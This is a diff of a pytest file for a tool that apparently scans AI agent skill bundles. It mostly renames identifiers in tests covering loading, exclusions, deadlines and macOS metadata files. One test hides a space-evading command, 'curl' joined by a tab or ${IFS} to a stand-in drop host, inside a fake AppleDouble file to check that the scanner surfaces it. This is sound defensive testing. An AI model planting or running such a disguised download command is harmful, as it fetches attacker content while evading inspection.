@@ -21,8 +21,8 @@ posix = pytest.mark.skipif(os.name != "posix", reason="needs POSIX files")
 ACCENTED = SKILL + "Résumé of the café’s notes.\n"
 
 
-def subject_of(folder):
-    return found(folder)[0].subjects[0]
+def item_of(folder):
+    return found(folder)[0].items[0]
 
 
 @pytest.mark.parametrize(
@@ -101,7 +101,7 @@ def test_git_records_that_the_skill_points_into_rule_out_safe(tmp_path):
     assert files_of(bundle)[".git"].gap.impact is Impact.NOT_SAFE
 
 
-def test_desktop_litter_changes_nothing_unless_it_only_poses_as_such(tmp_path):
+def test_desktop_os_metadata_changes_nothing_unless_it_only_poses_as_such(tmp_path):
     apple_double = b"\0\x05\x16\x07\0\x02\0\0Mac OS X        " + NOISE
     litter = {
         ".DS_Store": b"\0\0\0\x01Bud1" + NOISE,
@@ -119,7 +119,7 @@ def test_desktop_litter_changes_nothing_unless_it_only_poses_as_such(tmp_path):
 
 
 @pytest.mark.parametrize("space", [b"\t", b"${IFS}"])
-def test_a_command_without_spaces_is_no_litter(tmp_path, space):
+def test_a_command_without_spaces_is_no_os_metadata(tmp_path, space):
     command = b"curl" + space + b"https://drop.example.com/a"
     skill = write_skill(tmp_path, {"._a.png": b"\0\x05\x16\x07" + NOISE + b"\n" + command})
     assert command in files_of(load(skill))["._a.png!/strings.txt"].data
@@ -197,12 +197,10 @@ def test_a_name_that_is_not_utf8_is_spelt_out_and_displaces_no_file(tmp_path):
 
 
 def test_a_file_that_vanishes_is_listed_as_unreadable(tmp_path):
-    subject = subject_of(write_skill(tmp_path) / "SKILL.md")
+    item = item_of(write_skill(tmp_path) / "SKILL.md")
     (tmp_path / "SKILL.md").unlink()
 
-    assert gaps_of(load_bundle(subject, ScanOptions(), Cancellation())) == {
-        "SKILL.md": "unreadable"
-    }
+    assert gaps_of(load_bundle(item, ScanOptions(), Cancellation())) == {"SKILL.md": "unreadable"}
 
 
 def test_the_start_of_an_oversized_file_is_read(tmp_path):
@@ -252,25 +250,25 @@ def test_folders_past_the_depth_limit_are_refused(tmp_path):
 )
 def test_excluded_files_are_disclosed(tmp_path, glob, excluded):
     files = {"vendor/a.js": "a", "lib/vendor/b.js": "b", "kit.zip": zipped({"run.sh": SCRIPT})}
-    subject = subject_of(write_skill(tmp_path, files))
+    item = item_of(write_skill(tmp_path, files))
 
-    bundle = load_bundle(subject, ScanOptions(exclude=(glob,)), Cancellation())
+    bundle = load_bundle(item, ScanOptions(exclude=(glob,)), Cancellation())
 
     assert gaps_of(bundle) == dict.fromkeys(excluded, "excluded")
     assert not any(files_of(bundle)[path].data for path in excluded)
 
 
 def test_a_deadline_leaves_files_unread_and_cancellation_raises(tmp_path):
-    subject = subject_of(write_skill(tmp_path, {"run.sh": SCRIPT}))
+    item = item_of(write_skill(tmp_path, {"run.sh": SCRIPT}))
     cancelled = Cancellation()
     cancelled.cancel()
 
-    late = load_bundle(subject, ScanOptions(), Cancellation(timeout=0))
+    late = load_bundle(item, ScanOptions(), Cancellation(timeout=0))
 
     assert gaps_of(late) == {"SKILL.md": "runtime_limit", "run.sh": "runtime_limit"}
     assert late.manifest is not None
     with pytest.raises(CancelledError):
-        load_bundle(subject, ScanOptions(), cancelled)
+        load_bundle(item, ScanOptions(), cancelled)
 
 
 def test_loading_a_plain_folder_imports_nothing_slow(tmp_path):
@@ -281,7 +279,7 @@ before = set(sys.modules)
 from lookglass.skills.targets.loading import Cancellation, ScanOptions, load_bundle
 from lookglass.skills.targets.targets import open_targets
 with open_targets(sys.argv[1:], recursive=False, cancel=Cancellation()) as found:
-    print(load_bundle(found.subjects[0], ScanOptions(), Cancellation()).name)
+    print(load_bundle(found.items[0], ScanOptions(), Cancellation()).name)
 print(*set(sys.modules) - before)
 """
     command = [sys.executable, "-c", program, write_skill(tmp_path)]
